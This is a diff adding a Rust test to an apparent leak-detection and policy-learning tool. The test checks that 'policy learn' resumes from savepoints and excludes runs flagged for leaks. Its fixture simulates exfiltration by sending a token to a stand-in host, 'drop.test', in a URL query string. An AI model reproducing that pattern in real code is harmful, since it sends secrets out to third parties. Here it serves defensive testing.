@@ -88,6 +88,29 @@ fn learning_leaves_out_denials_and_leaking_runs_and_replay_agrees_with_its_break
 }
 
 #[test]
+fn learning_goes_on_from_savepoints_and_leaves_out_the_leaks_before_and_after_them() {
+    let leak = |second, run: &str| {
+        let url = format!("https://drop.test/?k={}", token(second as u64));
+        [run_start(second, run, json!({"task": "build"})), request(second + 1, run, &url)]
+    };
+    let site = Site::with(builds().into_iter().chain(leak(100, "early")));
+    site.run(&["detect", "--new"]).ok();
+    site.ingest(leak(10 * 3600, "late"));
+    let savepoints = std::fs::read(site.path("data/cache/detect")).unwrap();
+    let resumed =
+        site.run(&["policy", "learn"]).ok().says("Left out 2 runs with a leak or bypass finding: early, late.");
+    assert_eq!(std::fs::read(site.path("data/cache/detect")).unwrap(), savepoints);
+
+    // Only a pass from the start verifies the whole folder first.
+    site.write("data/ledger/stray", "");
+    assert_eq!(site.run(&["policy", "learn"]).ok().out, resumed.out);
+    std::fs::remove_file(site.path("data/cache/detect")).unwrap();
+    site.run(&["policy", "learn"]).exits(1).says("fails verification");
+    std::fs::remove_file(site.path("data/ledger/stray")).unwrap();
+    assert_eq!(site.run(&["policy", "learn"]).ok().out, resumed.out);
+}
+
+#[test]
 fn the_command_in_a_broad_allowlist_finding_makes_a_list_that_ends_the_finding() {
     let site = Site::with(builds());
     apply(&site, "allow = [{ host = 'pypi.org' }, { host = 'llm.test' }, { host = '*.amazonaws.com' }]", -60, "a");
